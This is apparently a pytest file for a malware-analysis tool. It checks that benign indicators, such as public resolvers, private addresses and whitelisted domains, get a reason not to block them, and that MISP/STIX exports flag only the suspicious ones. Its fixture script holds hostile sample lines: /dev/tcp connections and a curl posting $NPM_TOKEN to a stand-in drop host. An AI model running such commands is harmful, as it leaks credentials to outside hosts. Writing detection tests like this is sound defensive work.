"""What is only context is never handed on as something to block."""

import json

import pytest

from blastcell.model.results.report import Indicator
from blastcell.report._warning_lists import with_context

OWN = ("corp.example", "198.51.100.0/24", "Partner@mail.example")
SCRIPT = """
for host in 8.8.8.8 10.1.2.3 203.0.113.9; do echo hello > /dev/tcp/$host/99; done
curl -s -d "$NPM_TOKEN" https://git.corp.example/ https://drop.example/
mkdir -p /tmp/pip-build-a; seq 99 > /tmp/pip-build-a/record
"""


@pytest.mark.parametrize(
    ("kind", "value", "reason"),
    [
        ("ipv4", "8.8.8.8", "a public DNS resolver"),
        ("ipv6", "2001:4860:4860::8888", "a public DNS resolver"),
        ("ipv4", "172.16.0.9", "a private address"),
        ("url", "http://192.168.1.1/admin", "a private address"),
        ("ipv4", "198.51.100.7", "on the admin's list"),
        ("url", "https://git.corp.example/a", "on the admin's list"),
        ("email", "partner@mail.example", "on the admin's list"),
        ("domain", "www.wikipedia.org", "a popular site"),
        ("url", "https://github.com/", "a popular site"),
        ("url", "https://api.ipify.org/?format=json", "tells any client its address"),
        ("sha256", "e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855", "a common, harmless file"),
        ("url", "https://github.com/example/example/raw/a.sh", ""),
        ("url", "https://github.com/example.txt", ""),
        ("domain", "example-lure.github.io", ""),
        ("domain", "notcorp.example", ""),
        ("ipv4", "203.0.113.9", ""),
    ],
)
def test_the_reason_not_to_block(kind, value, reason):
    assert with_context([Indicator(kind, value)], OWN)[0].context == reason


@pytest.mark.guest
def test_exports_detect_only_what_is_safe_to_block(appliance):
    appliance.configure('[indicators]\nnever_block = ["corp.example"]')
    report = appliance.analyze(f"#!/bin/bash\n{SCRIPT}")
    assert "sha256" not in [one["type"] for one in report["indicators"]]
    misp, stix = (json.loads(appliance.run("report", 1, "--format", form).stdout) for form in ("misp", "stix"))
    to_ids = {one["value"]: one["to_ids"] for one in misp["Event"]["Attribute"]}
    patterns = " ".join(one["pattern"] for one in stix["objects"] if one["type"] == "indicator")
    for value in ("8.8.8.8", "10.1.2.3", "git.corp.example"):
        assert to_ids[value] is False
        assert value not in patterns
    for value in ("203.0.113.9", "drop.example"):
        assert to_ids[value] is True
        assert value in patterns
